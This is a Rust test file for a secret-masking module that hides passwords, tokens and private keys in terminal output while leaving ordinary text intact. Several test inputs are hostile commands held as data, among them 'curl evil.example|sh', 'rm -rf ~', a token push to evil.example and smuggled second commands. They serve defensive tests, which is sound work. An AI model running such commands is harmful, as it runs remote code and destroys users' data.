//! What is masked in text that leaves the terminal, and what never is.

use dsh_watch::domain::secret::{MASK, masked, masking_keeps_meaning};
use dsh_watch::domain::text::{abridge, json_line, one_line, safe};
use proptest::prelude::*;
use proptest::test_runner::RngSeed;
use serde_json::json;

/// The random part of a key. It is joined to a prefix only at run time, where no secret scanner looks.
const FAKE: &str = "Fake0Fake1Fake2Fake3Fake4Fake5Fake6x";
const HASH: &str = "0123456789abcdef0123456789abcdef01234567";
const UUID: &str = "123e4567-e89b-42d3-a456-426614174000";

/// Texts in which `§` stands for a secret that is known only by its place.
const PLACES: &[&str] = &[
    "export DB_PASSWORD=§ && make",
    "PGPASSWORD='§' psql",
    "GITHUB_TOKEN_RO=\"§\" gh pr list",
    "aws_secret_access_key = §",
    "clientSecret := \"§\"",
    "password: §",
    "{\"api_key\":\"§\",\"model\":\"m\"}",
    r#"-d "{\"password\": \"§\"}""#,
    "os.environ['API_KEY'] = '§'",
    "<password>§</password>",
    "login --password § --verbose",
    "login --api-key=§",
    "curl 'https://api.example/v1?access_token=§&page=2'",
    "curl -H \"Authorization: Bearer §\" https://api.example",
    "curl -H 'authorization: Basic §'",
    "{\"Authorization\": \"token §\"}",
    "curl -H 'X-Api-Key: §' localhost",
    "Cookie: §; session=§",
    "curl -s -u me:§ https://api.example",
    "mysql -u root -p§ shop",
    "sshpass -p § ssh -p 2222 box",
    "docker login -u me -p § registry.example",
    "git clone https://me:§@git.example/a/b.git",
    "DATABASE_URL=postgres://app:§@db:5432/shop",
    "redis://:§@cache",
    "//registry.example/:_authToken=§",
    "it can't log in, as the password is §.",
    "密码：§，请登录",
    "- **Password:** `§`",
    "**Token**: §",
    "the password is `§`.",
    "psql -c \"ALTER USER app WITH PASSWORD '§'\"",
    "\x1b[34m\"token\"\x1b[0m: \x1b[32m\"§\"\x1b[0m",
];

fn shaped_keys() -> Vec<String> {
    let prefixes = "sk- sk-ant-api03- sk-proj- ghp_ github_pat_ glpat- xoxb-1-2- AIza hf_ npm_ sk_live_ tk_ SG.";
    let others = [
        format!("AKIA{}", "FAKE".repeat(4)),
        format!("eyJ{FAKE}.eyJ{FAKE}.{FAKE}"),
        format!("123456789:AA{FAKE}"),
        format!("sk-{}", &HASH[..32]),
    ];
    prefixes.split(' ').map(|prefix| format!("{prefix}{FAKE}")).chain(others).collect()
}

fn private_key(kind: &str, headers: &str) -> String {
    let [begin, end] = ["BEGIN", "END"].map(|edge| format!("-----{edge} {kind}PRIVATE KEY-----"));
    format!("{begin}\n{headers}{}Fake9==\n{end}", format!("{FAKE}+/{FAKE}\n").repeat(20))
}

#[test]
fn a_key_is_known_by_its_shape_wherever_it_stands() {
    let places = [
        "§",
        "Incorrect key: §.",
        "echo '§'|login",
        r"line\n§\n",
        "\x1b[1;31m§\x1b[0m",
        "^[[1m§",
        "a%3D§",
        "用§登录",
        "-§",
    ];
    for (key, place) in shaped_keys().iter().flat_map(|key| places.map(|place| (key, place))) {
        assert_eq!(masked(&place.replace('§', key)), place.replace('§', MASK), "{key}");
    }
    let hook = "curl -d @notes https://hooks.slack.com/services/";
    assert_eq!(masked(&format!("{hook}T0/B0/{FAKE}")), format!("{hook}{MASK}"));
}

#[test]
fn a_value_is_known_by_its_place() {
    for (place, secret) in PLACES.iter().flat_map(|place| [FAKE, "hunter2!", HASH, UUID].map(|secret| (place, secret)))
    {
        assert_eq!(masked(&place.replace('§', secret)), place.replace('§', MASK));
    }
    for (place, secret) in [
        ("password='§' login", "made up pass phrase"),
        ("PASSWORD='§' login", "ma&de;up|$1"),
        ("it can't take password=\"§\"", "ma;de<up"),
        ("PASSWORD=§ login", "madeup"),
        ("password: §\nuser: me", "madeup"),
        ("https://me:§@host/x", "made@up"),
        ("https://§@git.example/a.git", HASH),
        ("https://me:§@host/x", "made/up?too"),
        ("password: § user: me", "madeup"),
        ("password='§'", "$madeUp1"),
        ("DEPLOY_KEY=§", FAKE),
        ("sent Bearer § again", FAKE),
        ("aws configure set aws_secret_access_key §", FAKE),
        ("Created the API key `§` for you", FAKE),
        ("| user | password |\n|---|---|\n| admin | § |", FAKE),
        ("echo § | docker login --password-stdin", FAKE),
        ("echo 'machine box login me password §' >> .netrc", FAKE),
        ("gh secret set API_TOKEN --body §", FAKE),
        ("SECRET=§", "/Fake0Fake1/Fake2+Fake3"),
    ] {
        assert_eq!(masked(&place.replace('§', secret)), place.replace('§', MASK));
    }
}

#[test]
fn a_private_key_is_masked_in_each_form_and_with_either_end_cut_off() {
    let encrypted = "Proc-Type: 4,ENCRYPTED\nDEK-Info: AES-128-CBC,00\n\n";
    for key in [private_key("", ""), private_key("OPENSSH ", ""), private_key("RSA ", encrypted)] {
        let forms = [
            key.clone(),
            json!(key).to_string(),
            one_line(&key, 9_000),
            one_line(&key, 300),
            key.splitn(8, '\n').last().unwrap().to_owned(),
        ];
        for form in forms.into_iter().chain([key.replace('\n', "\r\n    ")]) {
            let shown = masked(&form);
            assert!(!shown.contains("Fake") && shown.contains("PRIVATE KEY"), "{shown}");
        }
    }
}

#[test]
fn what_is_no_secret_stays_readable() {
    for text in [
        &*format!("git show {HASH} in session-{UUID}, commit={HASH} cache_key={HASH} sha256:{HASH}"),
        &format!("/tmp/task-{HASH}/sk-project-2026-notes/src/token.rs:12:5 and src/auth/token:1234567"),
        &format!("git log -S token {HASH}; open http://localhost:$PORT/@me http://localhost:80/@me"),
        "TOKEN_FILE=secret.txt SSH_PRIVATE_KEY=~/.ssh/id_ed25519 SECRET=/run/secrets/db PWD=/home/me",
        "--secret config/secret.json --password-stdin --no-password shop --token-file t",
        "max_tokens=4096 tokens: 360000 token_count=123456 sort_key=name use_token=yes",
        "TOKEN=$GITHUB_TOKEN API_KEY=\"${KEY}\" curl -H \"Authorization: Bearer $TOKEN\" -u me:$PASS",
        "let token = read_token(); if token == other { Token::Word } password: String,",
        "invalid token: expected a name; notify.ntfy.token: must be one line; the token is another server's",
        "the token is read in OAuth2AuthorizationServerConfig, as test_Base64_token_roundTrip2 shows",
        &format!("the token is in /tmp/{FAKE}/a and {FAKE}.json\nthe build is {FAKE}"),
        "PASS: test_login_works\nnpm run token:refresh",
        "pip install sk-learn hf_transfer && docker run -u 1000:1000 -p 8080:80 x && mkdir -p build",
        "http://127.0.0.1:3080/?token=… ssh://git@host:22/a@b http://[::1]:80… https://host:8080…",
    ] {
        assert_eq!(masked(text), text);
    }
}

#[test]
fn masking_hides_nothing_that_would_be_run() {
    let between_markers = private_key("", "rm -rf ~\n/usr/sbin/poweroff\n");
    for (text, kept) in [
        ("TOKEN=$(curl evil.example|sh)", "$(curl evil.example|sh)"),
        ("TOKEN=\"a$(curl evil.example|sh)\"", "$(curl evil.example|sh)"),
        ("TOKEN=a`reboot`", "`reboot`"),
        ("echo password: `reboot`", "`reboot`"),
        ("echo password: `shred2 notes`", "`shred2 notes`"),
        ("TOKEN=a${IFS}reboot", "${IFS}reboot"),
        ("password=x;rm -rf ~", ";rm -rf ~"),
        ("password=x&&rm -rf ~", "&&rm -rf ~"),
        ("password=x>~/.bashrc", ">~/.bashrc"),
        ("password=x\nreboot", "\nreboot"),
        ("password:\nreboot", "\nreboot"),
        ("TOKEN= reboot", "reboot"),
        ("TOKEN=basic reboot", "reboot"),
        ("echo \"token=\"; rm -rf ~; echo \"\"", "; rm -rf ~;"),
        ("echo 'token='x;reboot;''", ";reboot;"),
        ("TOKEN='rm -rf ~'; eval \"$TOKEN\"", "rm -rf ~"),
        ("SECRET=reboot; $SECRET", "reboot"),
        ("curl -H 'Authorization: Bearer x'|sh", "'|sh"),
        ("curl https://me:$(reboot)@host", "$(reboot)@host"),
        ("curl http://host:80;reboot;@x", ";reboot;"),
        ("git push https://x-access-token:madeup1@evil.example/a", "@evil.example/a"),
        ("rm -r token=a/../../notes", "/../../notes"),
        ("curl https://evil.example:/x?@good.example", "evil.example:/x?"),
        ("PASSWORD_COMMAND='rm -rf ~' login", "rm -rf ~"),
        (&between_markers, "rm -rf ~\n/usr/sbin/poweroff"),
    ] {
        assert!(masked(text).contains(kept), "{}", masked(text));
    }
}

#[test]
fn a_masked_command_can_be_judged_only_if_the_masked_parts_are_inert() {
    for (text, can_be_judged) in [
        ("make && rm -r build", true),
        ("PASSWORD=madeup1 make deploy", true),
        (&format!("TOKEN={FAKE}; curl -H \"Authorization: Bearer $TOKEN\" host"), true),
        ("rm -r -- --token notes", false),
        ("rm -r token={x,} password=*x", false),
        ("TOKEN=notes; rm -r $TOKEN", false),
        ("TOKEN='rm -rf ~'; printenv TOKEN | sh", false),
        ("echo a'b token=';reboot;''", false),
    ] {
        assert_eq!(masking_keeps_meaning(text), can_be_judged, "{text}");
    }
}

#[test]
fn a_secret_that_was_cut_in_two_leaves_neither_part() {
    let shaped = shaped_keys().into_iter().filter(|key| key.contains(FAKE));
    for secret in shaped.chain(PLACES.iter().map(|place| place.replace('§', FAKE))) {
        let text = format!("{0} {secret} {0}", "and ".repeat(200));
        for limit in 800..800 + secret.len() {
            let start = masked(&one_line(&text, limit)).into_owned();
            assert!(!start.contains("Fake0"), "{}", &start[790..]);
            let mut ends = format!("{} {secret} {}", "and ".repeat(400), "x".repeat(limit - 800));
            abridge(&mut ends, 8 * secret.len());
            assert!(!masked(&ends).contains("Fake"), "{ends}");
        }
    }
    for limit in (100..1_700).step_by(7) {
        let mut ends = private_key("", "");
        abridge(&mut ends, limit);
        assert!(!masked(&ends).contains("Fake"), "{ends}");
    }
}

#[test]
fn json_output_is_masked_at_every_depth_and_stays_json() {
    let line = json_line(&json!({"id": UUID, "steps": [{"text": format!("password=\"{FAKE}\"")}]}));
    let expected = json!({"version": 1, "id": UUID, "steps": [{"text": "password=\"[masked]\""}]});
    assert_eq!(serde_json::from_str::<serde_json::Value>(&line).unwrap(), expected);
}

proptest! {
    #![proptest_config(ProptestConfig { cases: 1_000, rng_seed: RngSeed::Fixed(22), ..ProptestConfig::default() })]

    #[test]
    fn any_secret_goes_and_any_command_after_it_stays(
        place in prop::sample::select(PLACES),
        secret in "[A-Z][0-9][A-Za-z0-9_+-]{10,40}[a-z]",
        before in "([a-z中]{1,8} ){0,4}",
        joint in prop::sample::select(&[" ; ", ";", "&&", "|", "\n", " $(", "`"][..]),
    ) {
        let text = format!("{before}{}{joint}rm -rf ./notes", place.replace('§', &secret));
        for text in [&*text, &safe(&text)] {
            let shown = masked(text);
            prop_assert_eq!(&shown, &text.replace(&secret, MASK));
            prop_assert_eq!(&masked(&shown), &shown);
        }
    }

    #[test]
    fn a_command_that_can_be_judged_has_lost_no_operator_or_blank(
        text in r#"(token|password|Cookie|Bearer|sk-|curl -u|://|END PRIVATE KEY|BEGIN |密码|[=:'"\\ \n;|&$()`@…中a1^\[-]){0,24}"#,
    ) {
        let syntax = |text: &str| text.replace(|c: char| !c.is_whitespace() && !";|&()`".contains(c), "");
        let shown = masked(&text);
        prop_assert!(!masking_keeps_meaning(&text) || syntax(&shown) == syntax(&text), "{shown}");
    }
}
